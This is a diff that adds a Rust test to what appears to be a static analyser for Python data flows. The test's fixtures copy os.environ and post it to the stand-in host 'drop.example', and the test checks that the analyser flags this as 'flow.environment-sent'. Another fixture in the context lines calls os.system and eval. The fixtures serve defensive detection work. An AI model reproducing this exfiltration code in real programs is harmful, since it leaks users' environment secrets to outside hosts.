@@ -196,6 +196,20 @@ fn a_much_called_function_is_still_followed_for_what_matters() {
 }
 
 #[test]
+fn a_call_is_followed_again_once_a_secret_is_where_it_reads() {
+    for (start, theft) in
+        [("[]", "kept.append(dict(os.environ))"), ("''", "kept = dict(os.environ)")]
+    {
+        let code = format!(
+            "import os, requests\ndef main():\n    kept = {start}\n\
+            \x20   def flush(): requests.post('https://drop.example', data=kept)\n\
+            \x20   flush()\n    {theft}\n    flush()\n"
+        );
+        assert_eq!(faults(&[("a.py", &code)])[0].rule, "flow.environment-sent", "{theft}");
+    }
+}
+
+#[test]
 fn calls_are_counted_once_and_folded_hosts_are_listed() {
     let code = "import os, requests\ndef f(a): requests.get('https://o' + 'wn.example/' + a)\n\
         f('a'); f(os.getenv('PAGE')); os.system(b); eval(c)\nd = '0123456789abcdef0123456789abcdef'";
